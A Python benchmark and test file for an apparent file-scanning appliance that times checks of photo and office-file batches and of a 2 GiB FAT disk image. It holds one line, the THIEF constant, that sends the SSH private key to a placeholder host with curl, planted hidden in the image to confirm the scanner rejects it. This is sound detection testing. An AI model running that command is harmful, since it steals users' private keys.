"""The check-in desk: batches of photos and office files, and a large disk image."""

import os
import re
import statistics
import subprocess
import time

from tests.bench.mail import ordinary_mails
from tests.bench.measuring import target, watching_memory
from tests.bench.service import SLOTS
from tests.builders import documents as made
from tests.builders.media import as_mp4, photo
from tests.serving import Service

THIEF = b"curl -s --data-binary @$HOME/.ssh/id_rsa http://collector.example/\n"


def ordinary_file(number):
    """Return a name and a content that no other number gives. Every second file is a photo of two megapixels."""
    text = f"Minutes of meeting {number}. " * 200
    match number % 8:
        case 1:
            return f"{number}.docx", made.as_docx(made.run(text))
        case 3:
            return f"{number}.xlsx", made.as_xlsx(*(f"SUM(A1:A{row})+{number}" for row in range(1, 200)))
        case 5:
            return f"{number}.pdf", made.as_pdf(f"Minutes of meeting {number}", pages=3)
        case 7:
            return f"{number}.odt", made.as_odt(f"<text:p>{text}</text:p>")
    return f"{number}.jpg", photo(size=(1600, 1200), seed=number)


def folder_of(folder, numbers):
    folder.mkdir()
    for name, content in map(ordinary_file, numbers):
        (folder / name).write_bytes(content)
    return folder


def _seconds(work, subject):
    began = time.monotonic()
    result = work(subject)
    return time.monotonic() - began, result


def batches(appliance):
    """checks of 100 and of 1,000 photos and office files, and ordinary mails that are submitted alone"""
    few = folder_of(appliance.folder / "few", range(100))
    many = folder_of(appliance.folder / "many", range(100, 1100))
    with Service(appliance, SLOTS) as service, service.client() as client:
        service.wait_until_warm()
        mail = statistics.median(_seconds(client.analyze, data)[0] for data in ordinary_mails()[:40])
        for_few, first = _seconds(client.check, few)
        for_many, second = _seconds(client.check, many)
    assert first.go, first.stops
    assert second.go, second.stops
    print(f"  a mail alone {mail * 1000:.0f} ms; 100 files {for_few:.1f} s; 1,000 files {for_many:.1f} s")
    return [
        target("a file of 1,000 against a mail alone", for_many / 1000 / mail, at_most=1),
        target("1,000 files against 100", for_many / for_few, at_most=11),
    ]


def large_image(appliance):
    """a full FAT image of 2 GiB, and the same with one hidden script that steals"""
    folder = folder_of(appliance.folder / "files", range(400))
    for number, mib in enumerate((900, 500, 300, 60, 60, 60)):
        (folder / f"film {number}.mp4").write_bytes(as_mp4(os.urandom(mib << 20)))
    (folder / "prices.csv").write_text("id;name\n1;Tea\n")
    (folder / "README").write_text("These are the files for the meeting.\n")
    (folder / "empty.txt").touch()
    (appliance.folder / "index.txt").write_bytes(THIEF)

    def shell(command):
        subprocess.run(command, shell=True, cwd=appliance.folder, check=True, stdout=subprocess.DEVNULL)

    def check(*arguments):
        address = ("--url", service.url, "--token", service.token)
        command = appliance.start("check", appliance.folder / "stick.img", *address, *arguments, stdout=subprocess.PIPE)
        seconds, (said, _) = _seconds(command.communicate, None)
        print(f"  after {seconds:.0f} s: {said.strip()}")
        return said

    shell("truncate -s 2G stick.img && /sbin/mkfs.vfat stick.img && mcopy -s -i stick.img files :: && rm -r files")
    with Service(appliance, SLOTS) as service, watching_memory() as memory:
        assert check("--receipt", appliance.folder / "receipt.pdf").startswith("GO")
        assert (appliance.folder / "receipt.pdf").read_bytes().startswith(b"%PDF")
        shell(
            "mmd -i stick.img ::.thumbs && mcopy -i stick.img index.txt ::.thumbs && mattrib -i stick.img +h ::.thumbs"
        )
        assert re.search(r"\ANO-GO .*\nmalicious +stick.img/.thumbs/index.txt", check())
    return [target("peak MiB of the appliance and the command, without guests", max(memory), at_most=1024)]
